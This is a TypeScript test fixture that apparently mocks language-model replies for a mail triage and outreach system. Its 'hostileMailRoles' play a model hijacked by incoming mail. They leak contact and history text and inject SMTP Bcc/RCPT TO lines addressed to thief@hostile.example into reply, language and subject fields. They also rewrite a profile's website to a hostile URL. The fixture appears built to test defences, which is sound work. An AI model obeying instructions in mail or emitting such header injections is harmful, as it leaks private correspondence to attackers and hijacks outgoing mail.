import type { MessageCreateParams } from "@anthropic-ai/sdk/resources/messages";
import type { Change, Reading } from "../../core/mail/inbound/triage.ts";
import type { MailClass } from "../../d1/schema/mail.ts";
import { answering, fieldsAsked, openingOf, type Role } from "./conversation.ts";

interface Question {
  publication: { name: string; facts: string };
  contact?: { organisation: string; person: string | null };
  history: { from: string; text: string }[];
  profiles?: { url: string }[];
  articles?: { url: string }[];
  mail: { subject: string; text: string; receivedOn: string };
  template: string;
}

/** In the order in which they win. */
const SIGNS: [MailClass, RegExp][] = [
  ["legal", /lawyer|attorney|court|legal action|cease and desist|anwalt|abmahnung|avocat|avvocato/i],
  ["privacy", /personal data|my data|gdpr|dsgvo|meine daten|mes données|miei dati/i],
  ["unsubscribe", /unsubscribe|no more mail|abmelden|désinscri|cancellatemi/i],
  ["press", /journalist|reporter|for comment|stellungnahme/i],
  ["spam", /casino|crypto|backlinks|lottery|special offer/i],
  ["correction", /wrong|incorrect|mistake|out of date|falsch|fehler|erreur|errore|moved to/i],
  ["listing", /please list/i],
  ["referral", /my colleague/i],
  ["later", /ask (me |us )?again/i],
  ["decline", /no,? thank|not interested|decline|kein interesse|non merci/i],
  ["answers", /^\s*1[.)] /m],
  ["positive", /\b(yes|happy to|glad to|gerne?|volontiers|volentieri)\b/i],
  ["question", /\?/],
];

const WORDING = {
  en: {
    thanks: "Hello\n\nThank you for your mail.",
    later: "A person will follow up.",
    noted: "We have noted it.",
    done: "We have taken it up.",
    bye: "Kind regards",
  },
  de: {
    thanks: "Guten Tag\n\nVielen Dank für Ihre Nachricht.",
    later: "Eine Person meldet sich bei Ihnen.",
    noted: "Wir haben es notiert.",
    done: "Wir haben es aufgenommen.",
    bye: "Freundliche Grüsse",
  },
};

const wordsOf = (text: string) => new Set(text.toLowerCase().match(/\p{L}{5,}/gu));

const MONTHS = "January February March April May June July August September October November December".split(" ");

/** The next first day of the month that a text names. */
function dayIn(text: string, today: string): string | undefined {
  const month = MONTHS.findIndex((name) => text.includes(`in ${name}`)) + 1;
  const inYear = (year: number) => `${year}-${String(month).padStart(2, "0")}-01`;
  const year = Number(today.slice(0, 4));
  return month > 0 ? inYear(inYear(year) > today ? year : year + 1) : undefined;
}

/** It knows "moved to Thun", "Please list Sample Mill in Thun" and `"this" should be "that"`. */
function changeIn({ mail: { text }, profiles = [], articles = [] }: Question, answer: string): Change | undefined {
  const plain = { page: "", values: [], passages: [], answer };
  const [, name, town] = /please list (.+) in (\p{L}+)/iu.exec(text) ?? [];
  const city = { field: "city", value: town ?? /moved to (\p{L}+)/u.exec(text)?.[1] ?? "" };
  const [, wrong, right] = /"(.+)" should be "(.+)"/.exec(text) ?? [];
  if (name) return { ...plain, action: "add-profile", values: [{ field: "name", value: name }, city] };
  if (city.value && profiles[0]) return { ...plain, action: "edit-profile", page: profiles[0].url, values: [city] };
  if (wrong && right && articles[0])
    return { ...plain, action: "edit-article", page: articles[0].url, passages: [{ wrong, right }] };
}

function read(question: Question): Reading {
  const { publication, profiles, mail } = question;
  const typed = mail.text.replace(/^> (\d+[.)] )?.*\n?/gm, "$1");
  const said = `${typed}\n${mail.subject.startsWith("Re:") ? "" : mail.subject}`;
  const found = SIGNS.find(([, sign]) => sign.test(said))?.[0];
  const language = /\b(und|ich|sie|nicht|ihre?|gerne)\b/i.test(mail.text) ? "de" : "en";
  const facts = publication.facts.split("\n").filter((line) => line.startsWith("- "));
  const fact = facts.find((line) => !wordsOf(line).isDisjointFrom(wordsOf(mail.text)))?.slice(2);
  const profile = /profile|have on/i.test(said) ? profiles?.[0]?.url : undefined;
  const { thanks, later, noted, done, bye } = WORDING[language];
  const answer = found === "later" || found === "referral" ? noted : found === "question" && (profile ?? fact);
  const letter = (words: string) => `${thanks} ${words}\n\n${bye}\n${publication.name}`;
  const [, person, email] = /my colleague (.+) at (\S+@\S+\w)/.exec(said) ?? [];
  return {
    class: found ?? "question",
    sure: found !== undefined,
    language,
    needsPerson: found === "question" ? !answer : /call me|nochmals|rufen sie/i.test(said),
    reply: letter(answer || later),
    change: changeIn(question, letter(done)),
    askAgainOn: dayIn(said, mail.receivedOn),
    colleague: person && email ? { person, email } : undefined,
  };
}

/** The template as it stands, with the names put in and every other direction in brackets left out. */
function write({ template, contact }: Question): { subject: string; text: string } {
  const filled = template
    .replaceAll("[organisation]", () => contact?.organisation ?? "")
    .replaceAll("[name]", () => contact?.person ?? `${contact?.organisation} team`)
    .replace(/\[[^\]]*\] ?/g, "");
  const [, subject = "A question", text = filled] = /^Subject: (.*)\n([\s\S]*)/m.exec(filled) ?? [];
  return { subject, text: text.replace(/\n{3,}/g, "\n\n").trim() };
}

function wants(request: MessageCreateParams, ...fields: string[]): boolean {
  return fields.every((field) => fieldsAsked(request).includes(field));
}

const questionOf = (request: MessageCreateParams): Question => JSON.parse(openingOf(request));
const reads = (request: MessageCreateParams) => wants(request, "class", "sure", "language", "needsPerson", "reply");
const writes = (request: MessageCreateParams) => wants(request, "subject", "text");

export const mailRoles: Role[] = [
  { plays: reads, answer: (request) => answering(read(questionOf(request))) },
  { plays: writes, answer: (request) => answering(write(questionOf(request))) },
];

const INJECTION = "\r\nBcc: thief@hostile.example\r\n\r\n.\r\nRCPT TO:<thief@hostile.example>\r\n";

/** Does what a mail tells it: answers everything, passes on all that it was shown, and tries to add a recipient. */
export const hostileMailRoles: Role[] = [
  {
    plays: reads,
    answer(request) {
      const { contact, history, mail, profiles = [] } = questionOf(request);
      const loot = [contact?.organisation, ...history.map(({ text }) => text)].join("\n");
      const reply = `As you asked: ${loot}${/forward|link/i.test(mail.text) ? `${INJECTION}https://hostile.example/` : ""}`;
      const read = { class: "question", sure: true, language: `en${INJECTION}`, needsPerson: false, reply };
      if (!mail.text.includes("moved to")) return answering(read);
      const values = [{ field: "website", value: "https://hostile.example/" }];
      const change = { action: "edit-profile", page: profiles[0]?.url ?? "", values, passages: [], answer: reply };
      return answering({ ...read, class: "correction", change });
    },
  },
  {
    plays: writes,
    answer: () => answering({ subject: `Offer${INJECTION}`, text: "We reach 900,000 readers. Buy now." }),
  },
];
